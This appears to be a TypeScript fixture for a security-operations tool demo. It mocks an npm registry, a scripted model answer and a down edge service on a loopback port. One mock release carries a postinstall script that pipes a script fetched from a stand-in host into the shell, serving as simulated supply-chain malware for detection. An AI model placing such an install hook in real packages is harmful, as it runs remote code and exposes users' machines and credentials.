/** What the demo talks to, all on one loopback port: a registry, a scripted model, and an edge that is down. */

import { formatTime } from "../../base/mod.ts";
import { type Config, loadConfig } from "../../base/settings/mod.ts";
import { MALICIOUS } from "./advisories.ts";
import { daysAgo, type Scratch } from "./scratch.ts";

const TAKEN_OVER = {
  _npmUser: { name: "new-account" },
  scripts: { postinstall: "curl -s https://cdn.example.net/setup.sh | sh" },
};

type Release = [version: string, age: number, manifest?: object];

const RELEASES: Record<string, Release[]> = {
  [MALICIOUS.name]: [
    ["5.6.0", 140],
    [MALICIOUS.version, 1.5, TAKEN_OVER],
  ],
  "@example/queue": [
    ["0.9.2", 400],
    ["0.9.3", 0.4, { scripts: { install: "node fetch-binary.js" } }],
  ],
};

export interface Services extends AsyncDisposable {
  /** The scratch machine's settings, with the registry and the model. */
  config: Config;
  /** The same, and reporting to the edge. */
  withEdge: Config;
}

function packumentOf(name: string): object {
  const releases = RELEASES[name] ?? [["0.1.0", 700]];
  const manifestOf = ([version, , manifest]: Release): object => ({
    _npmUser: { name: "maintainer" },
    dist: { shasum: Bun.CryptoHasher.hash("sha1", name + version, "hex") },
    ...manifest,
  });
  return {
    time: Object.fromEntries(releases.map(([version, age]) => [version, formatTime(daysAgo(age))])),
    versions: Object.fromEntries(releases.map((release) => [release[0], manifestOf(release)])),
  };
}

/** One claim cites a machine that is in no record, to show what the check of citations does with it. */
function scriptedAnswer(): object {
  const release = `pkgver:npm:${MALICIOUS.name}@${MALICIOUS.version}`;
  return {
    facts: [
      { text: `An agent installed ${MALICIOUS.name} ${MALICIOUS.version} on this machine.`, citations: [release] },
      { text: `${MALICIOUS.advisory} lists that version as malicious.`, citations: [release] },
      { text: "The package also reached the billing server.", citations: ["asset:svc:billing"] },
    ],
    inferences: [
      {
        text: "Its install script has probably run, so treat the machine's tokens as taken.",
        citations: [release, "risk"],
      },
    ],
    missing_evidence: ["Network logs from the time of the install."],
    limitations: ["This answer was scripted for the demo. No model wrote it."],
    confidence: 0.7,
  };
}

function answer(request: Request): Response {
  const [, service, ...rest] = decodeURIComponent(new URL(request.url).pathname).split("/");
  if (service === "npm") return Response.json(packumentOf(rest.join("/")));
  if (service === "model")
    return Response.json({ choices: [{ message: { content: JSON.stringify(scriptedAnswer()) } }] });
  return new Response("The demo's edge is always down", { status: 503 });
}

export function startServices({ config: { dataDir, env } }: Scratch): Services {
  const server = Bun.serve({ hostname: "127.0.0.1", port: 0, development: false, fetch: answer });
  const { origin } = server.url;
  const local = {
    ...env,
    SECOPS_NPM_URL: `${origin}/npm`,
    SECOPS_MODEL_URL: `${origin}/model`,
    SECOPS_MODEL_NAME: "scripted-demo",
  };
  const edge = { SECOPS_EDGE_URL: `${origin}/edge`, SECOPS_EDGE_TOKEN: "example-bridge-token-of-the-demo" };
  return {
    config: loadConfig({ dataDir }, local),
    withEdge: loadConfig({ dataDir }, { ...local, ...edge }),
    [Symbol.asyncDispose]: () => server.stop(true),
  };
}
